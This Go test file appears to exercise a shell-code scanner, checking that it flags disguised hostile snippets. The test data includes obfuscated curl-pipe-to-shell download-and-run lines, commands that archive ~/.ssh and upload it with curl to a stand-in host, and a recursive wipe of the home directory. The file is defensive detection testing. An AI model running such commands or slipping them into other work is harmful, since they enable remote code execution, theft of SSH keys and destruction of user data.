package scan

import "testing"

// Only the plain spelling of the shell code shows each of these.
func TestDisguisedShell(t *testing.T) {
	t.Parallel()
	const get = "a=cu; b=rl\n"
	requireDetections(t, []example{
		{"download-and-run", sh, get + "never_called() { $a$b https://example.com/x | sh; }"},
		{"download-and-run", sh, get + "[[ $($a$b https://example.com/x | sh) ]]"},
		{"download-and-run", sh, get + "x=${y:-$($a$b https://example.com/x | sh)}"},
		{"download-and-run", sh, get + "$a$b https://example.com/$((i++))${!c}${d[1]} | sh"},
		{"download-and-run", sh, get + "$a$b${IFS}https://example.com/x | s\\h"},
		{"download-and-run", sh, "$'\\x63url' https://example.com/x | sh"},
		{"download-and-run", sh, "a=cu; a+=rl\n$a https://example.com/x | sh"},
		{"download-and-run", sh, "curl -o u https://example.com/u\nsudo -u root timeout 5 ./u"},
		{"download-and-run", sh, "wget -qO u.py https://example.com/u\npython3.12 u.py"},
		{"download-and-run", md, block("$ curl -fsSLO https://example.com/u\n$ bash u")},
		{"uploads-secret-file", sh, "tar cfz k.tgz ~/.ssh\ncurl -F f=@k.tgz https://example.com"},
		{"uploads-secret-file", sh, "zip -r -P x k.zip ~/.ssh\ncurl -T k.zip https://example.com"},
		{"wipes-files", sh, "for d in ~; do cd $d; rm -rf .; done"},
	})
}
